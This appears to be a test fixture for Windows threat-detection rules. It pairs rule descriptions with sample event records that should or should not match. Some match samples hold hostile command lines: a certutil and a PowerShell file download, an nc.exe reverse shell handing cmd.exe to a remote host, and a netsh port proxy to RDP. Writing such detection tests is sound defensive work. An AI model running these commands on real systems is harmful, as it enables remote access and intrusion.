A Windows utility downloaded a file:
  match:
    - {EventID: 1, Image: 'C:\Windows\System32\certutil.exe', CommandLine: 'certutil -urlcache -split -f http://example.com/a.exe a.exe'}
  miss:
    - {EventID: 1, Image: 'C:\Windows\System32\certutil.exe', CommandLine: 'certutil -urlcache * delete'}

A script downloaded a file:
  match:
    - {EventID: 1, Image: 'C:\Windows\System32\powershell.exe', CommandLine: 'powershell -c (New-Object Net.WebClient).DownloadFile(''http://example.com/a'',''a'')'}
  miss:
    - {EventID: 1, Image: 'C:\Windows\System32\curl.exe', CommandLine: 'curl.exe https://example.com/status'}

BITS fetched a file from an unusual place:
  match:
    - {EventID: 3, Channel: 'Microsoft-Windows-Bits-Client/Operational', processPath: 'C:\Windows\System32\bitsadmin.exe'}
  miss:
    - {EventID: 59, Channel: 'Microsoft-Windows-Bits-Client/Operational', url: 'http://download.windowsupdate.com/a.cab'}

A Windows program that needs no network connected to the internet:
  match:
    - {EventID: 3, Initiated: true, Image: 'C:\Windows\System32\regsvr32.exe', DestinationIp: '203.0.113.5'}
  miss:
    - {EventID: 3, Initiated: true, Image: 'C:\Windows\System32\cscript.exe', DestinationIp: '10.0.0.5'}

A shell or a downloaded program connected to the internet:
  match:
    - {EventID: 3, Initiated: true, Image: 'C:\Users\a\Downloads\a.exe', DestinationIp: '203.0.113.5'}
  miss:
    - {EventID: 3, Initiated: true, Image: 'C:\Program Files\V\a.exe', DestinationIp: '203.0.113.5'}

A Windows shell was connected to the network:
  match:
    - {EventID: 1, Image: 'C:\Windows\System32\nc.exe', CommandLine: nc.exe 203.0.113.5 4444 -e cmd.exe}
  miss:
    - {EventID: 4104, Channel: 'Microsoft-Windows-PowerShell/Operational', ScriptBlockText: Test-NetConnection a -Port 443}

A tunnel or port proxy was set up on Windows:
  match:
    - {EventID: 1, Image: 'C:\Windows\System32\netsh.exe', CommandLine: 'netsh interface portproxy add v4tov4 listenport=1 connectport=3389'}
  miss:
    - {EventID: 1, Image: 'C:\Windows\System32\netsh.exe', CommandLine: netsh interface portproxy show all}

A port proxy was written to the registry:
  match:
    - {EventID: 13, TargetObject: 'HKLM\System\CurrentControlSet\Services\PortProxy\v4tov4\tcp\0.0.0.0/1'}
  miss:
    - {EventID: 13, TargetObject: 'HKLM\System\CurrentControlSet\Services\Tcpip\a'}

A named pipe of an attack framework was used:
  match:
    - {EventID: 17, PipeName: '\postex_1a2b'}
  miss:
    - {EventID: 17, PipeName: '\status_monitor'}

A remote control program was installed as a service:
  match:
    - {EventID: 7045, Channel: System, ImagePath: 'C:\ProgramData\AnyDesk\AnyDesk.exe --service'}
  miss:
    - {EventID: 7045, Channel: System, ImagePath: 'C:\Program Files\V\a.exe'}
